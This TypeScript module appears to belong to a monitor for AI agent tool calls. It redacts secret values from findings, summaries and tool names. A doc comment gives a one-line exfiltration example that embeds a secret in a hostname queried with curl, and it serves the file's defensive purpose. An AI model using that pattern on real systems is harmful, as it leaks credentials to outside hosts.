import { memoize } from '../../common/memoize';
import type { Analysis } from '../../effects/core/call';
import { MAX_COMMAND_BYTES } from '../../effects/core/limits';
import { findSecrets } from '../../secrets/find-secrets';
import { redactAndTruncate, REDACTED } from '../../secrets/redact';

const MOST_VALUES = 20;
const SHORTEST_VALUE = 8;
const LONGEST_TOOL_NAME = 200;
const PLAIN_WORD = /^[a-z/._-]+$/;

/** Gives a redacted excerpt. */
export type Redactor = (text: string, length: number) => string;

/** The secrets in a call's source, which card, record and lesson all need. */
export const secretsOf = memoize(({ source }: Analysis) => findSecrets(source));

/**
 * Redacts texts about a call, such as a finding's summary. After `KEY=x; curl "$KEY.example.com"` they may hold the
 * secret without the name that gave it away. The name of a file that exists is no secret, whatever variable held it.
 */
export function redactorFor(analysis: Analysis): Redactor {
  const { source, effects } = analysis;
  // A call that is past a limit may be huge, and the texts about it quote only its start.
  if (source.length > MAX_COMMAND_BYTES) return redactAndTruncate;
  const namesFile = (value: string): boolean =>
    effects.some((effect) => effect.kind === 'file' && effect.entry?.backing?.includes(value));
  const values = secretsOf(analysis)
    .map(({ start, end }) => source.slice(start, end))
    .filter((value) => value.length >= SHORTEST_VALUE && !PLAIN_WORD.test(value))
    .slice(0, MOST_VALUES)
    .filter((value) => !namesFile(value))
    // Hosts are named in lower case.
    .flatMap((value) => [value, value.toLowerCase()]);
  const mask = (text: string): string => values.reduce((masked, value) => masked.replaceAll(value, REDACTED), text);
  return (text, length) => redactAndTruncate(mask(text), length);
}

/** A tool's name comes from the model, so an odd one may be long or hold a secret. */
export function shownToolName(tool: string): string {
  return /^[a-z_]{1,20}$/.test(tool) ? tool : redactAndTruncate(tool, LONGEST_TOOL_NAME);
}
